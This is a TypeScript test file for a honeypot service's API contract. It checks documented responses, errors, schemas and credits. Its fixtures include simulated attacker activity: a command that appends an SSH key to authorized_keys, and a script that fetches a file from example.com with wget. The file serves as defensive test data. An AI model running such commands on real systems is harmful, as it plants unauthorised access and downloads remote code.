import Fastify from 'fastify';
import { parse } from 'yaml';
import { DIMENSIONS } from '../../domain/query/dimensions.js';
import { contract as contractPlugin } from '../../plugins/app/contract/index.js';
import { byHash, importFiles, recorded, showing, uploaded } from '../support/captures.js';
import { EXAMPLE_SESSION, readContract } from '../support/contract.js';
import { command, sessionEvents, someTraffic, startPlainService, storeWith } from '../support/service.js';
import { t } from '../support/tap.js';

const key = Buffer.concat([Buffer.from('\0\0\0\x0bssh-ed25519\0\0\0\x20', 'latin1'), Buffer.alloc(32, 1)]);
const PLANTING = sessionEvents('ab', [command(`echo ssh-ed25519 ${key.toString('base64')} me >> authorized_keys`)]);
const SCRIPT = '#!/bin/sh\nwget http://example.com/a\n';
const CAPTURED = sessionEvents('cd', [uploaded(SCRIPT), recorded('tty')]);
const database = await storeWith(t, [...EXAMPLE_SESSION, ...PLANTING, ...CAPTURED, ...someTraffic(150)]);
await importFiles(database, { ...byHash(SCRIPT), tty: showing(CAPTURED[0].timestamp, '$ ') });
const { send, get } = await startPlainService(t, database, { rateLimits: { records: 1e6, other: 1e6 } });
const document = await get('/openapi.json');
const { operations, resolve, faults, answerFaults } = readContract(document);

/** Fills an operation's path parameter with a value that is in the store. */
async function filledIn({ path }): Promise<string> {
  const [, list, name] = /^(.*)\/\{(\w+)\}/.exec(path) ?? [];
  if (!name) return path;
  if (/(sample|recording)$/.test(path))
    return path.replace('{hash}', uploaded(SCRIPT).shasum).replace('{session}', 'cd');
  const dimension = DIMENSIONS.find((candidate) => list === `/${candidate.name}`);
  const field =
    dimension?.field ?? { '/sessions': 'session', '/attempts': 'attempt_id', '/malware': 'malware_id' }[list];
  const value = field ? (await get(list)).data[0][field] : Object.keys(await get(`${list}/manifest.json`))[0];
  return path.replace(`{${name}}`, encodeURIComponent(value));
}

/** Queries that turn on everything optional that an operation has. */
function variantsOf({ parameters, path }): string[] {
  const choices = (name: string) => {
    const schema = resolve(parameters.find((parameter) => parameter.name === name)?.schema);
    return (schema?.items ? resolve(schema.items) : schema)?.enum ?? [];
  };
  const everything = ['include', 'metrics'].map((name) => choices(name).length > 0 && `${name}=${choices(name)}`);
  const has = (name: string) => parameters.some((parameter) => parameter.name === name);
  const variants = [
    ...everything,
    has('cursor') && 'cursor=first&limit=1',
    has('sort') && `sort=${choices('sort').slice(0, 4).at(-1)}`,
    has('compare') && `compare=previous&start=2025-10-10&by=${path === '/sensors' ? 'protocols' : 'sensors'}`,
    has('fill') && 'fill=range&start=2025-10-01&end=2025-10-30',
    path.startsWith('/exports') && 'format=csv',
    ...(has('interval') ? choices('by') : []).map((by) => `by=${by}&top=2&interval=week&metrics=${choices('metrics')}`),
  ];
  if (has('per')) return ['?field=duration', '?field=duration&sensor=none', '?field=days&per=origin-ips'];
  return ['', ...variants.filter(Boolean).map((query) => `?${query}`)];
}

t.test('every operation answers as the document says', async (t) => {
  for (const operation of operations) {
    const path = await filledIn(operation);
    for (const query of variantsOf(operation)) {
      const answer = await send(path + query);
      const name = (path + query).slice(0, 100);
      t.strictSame([answer.status, answerFaults(operation, answer)], [200, undefined], name);
      if (Array.isArray(answer.body?.data) && answer.body.data.length === 0) t.fail(`${name} had nothing to check`);
    }
  }
});

t.test('and so do its errors', async (t) => {
  for (const operation of operations.filter(({ security }) => security?.length !== 0)) {
    const path = await filledIn(operation);
    const answers = [await send(`${path}?nonsense=1`), await send(path, { headers: { 'x-api-key': 'wrong' } })];
    if (operation.responses[406]) answers.push(await send(path, { headers: { accept: 'text/html' } }));
    const seen = answers.map((answer) => answerFaults(operation, answer) ?? answer.status);
    t.strictSame(seen, [400, 401, 406].slice(0, answers.length), operation.path);
  }
});

t.test('an answer with a stray or a missing field would be noticed', async (t) => {
  const schema = { $ref: '#/components/schemas/Protocol' };
  const item = { protocol: 'ssh', numberAttacks: '1', numberScans: '0' };
  t.equal(faults(schema, item), undefined);
  t.match(faults(schema, { ...item, colour: 'a' }), /additional/);
  t.match(faults(schema, { ...item, numberScans: undefined }), /numberScans/);
});

t.test('the document suits generators and Swagger UI', async (t) => {
  t.equal(new Set(operations.map(({ operationId }) => operationId)).size, operations.length);
  for (const { path, parameters, responses } of operations) {
    const names = parameters.map(({ name }) => name);
    const prefilled = parameters.filter((one) => !one.required && (one.example ?? one.schema.examples) !== undefined);
    const examples = Object.values<{ schema; example }>(responses[200].content).filter(({ example }) => example);
    const wrong = examples.map(({ schema, example }) => faults(schema, example)).filter(Boolean);
    t.strictSame([names.length - new Set(names).size, prefilled, wrong], [0, [], []], path);
  }
  t.strictSame(parse((await send('/openapi.yaml')).text), document, 'YAML says the same');
});

t.test('the document says when data is generated, and gives credit', async (t) => {
  const credits = [];
  const demo = await startPlainService(t, database, { generated: true, credits: () => credits });
  t.notMatch(document.info.description, /is generated/);
  t.match((await demo.get('/openapi.json')).info.description, /traffic is generated/);

  credits.push({ text: 'IP Geolocation by DB-IP', url: 'https://db-ip.com' });
  for (const path of ['/openapi.json', '/docs/json']) {
    t.match((await demo.get(path)).info.description, '[IP Geolocation by DB-IP](https://db-ip.com)');
  }
  t.strictSame((await demo.get('/healthz')).data, { generated: true, credits, unfinished: [] });
});

t.test('an operation with no handler stops start-up', async (t) => {
  await t.rejects(Fastify().register(contractPlugin).ready(), /no handler: listSessions, /);
});
